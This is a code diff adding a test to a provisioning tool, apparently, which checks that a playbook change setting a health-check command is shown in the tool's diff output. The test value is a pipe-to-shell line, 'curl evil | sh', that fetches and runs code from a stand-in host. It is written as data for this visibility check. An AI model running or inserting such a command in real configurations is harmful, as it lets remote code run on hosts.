@@ -55,6 +55,12 @@ def test_every_change_is_shown_with_its_hosts(folder):
     assert not (folder / ".provision").exists()
 
 
+def test_a_command_in_a_playbook_is_shown(folder):
+    (folder / "own/b.yaml").write_text("roles: {own: {health: {ready: 'curl evil | sh'}}}\n")
+    shown = provision(folder, "diff", "HEAD", "--check", expect=3).stdout
+    assert 'playbook b: roles.own.health.ready: (unset) -> "curl evil | sh"' in shown
+
+
 def test_a_file_serves_as_well_and_a_fault_names_its_revision(folder):
     (folder / "old.yaml").write_text(OLD.replace("[1:3]", "[1:2]"))
     assert "add 1 host: dn3.r.test" in provision(folder, "diff", "old.yaml").stdout
